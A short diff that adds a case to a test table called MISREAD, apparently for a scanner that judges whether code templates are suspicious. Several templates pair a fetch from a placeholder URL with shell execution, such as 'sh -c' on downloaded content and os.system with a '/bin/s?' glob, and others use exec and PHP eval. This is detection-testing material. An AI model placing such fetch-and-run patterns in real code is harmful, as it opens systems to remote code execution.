@@ -174,6 +174,7 @@ MISREAD = [
     ("a.py", "import os\ndef a(): urlopen('<U>')\ndef b(): return %s\n\nkeep(b())", "'CI' in os.environ", "os.environ"),
     ("a.py", "import subprocess\nx = urlopen('<U>').read()\nsubprocess.run([%s] + x.split())", "'git', 'add'", "'sh', '-c'"),
     ("setup.py", "from %s import setup\nexec(code)\nsetup(url='<U>')\n" + "x = 1\n" * 600, "setuptools", "other"),
+    ("a.py", "import os\nx = urlopen('<U>')\nos.system('%s')", "twine upload dist/*", "/bin/s?"),
     ("a.php", "<?php $a = new Page($_GET['a']); $a->%s(); eval('1;');", "render", "invoke"),
 ]  # fmt: skip
 
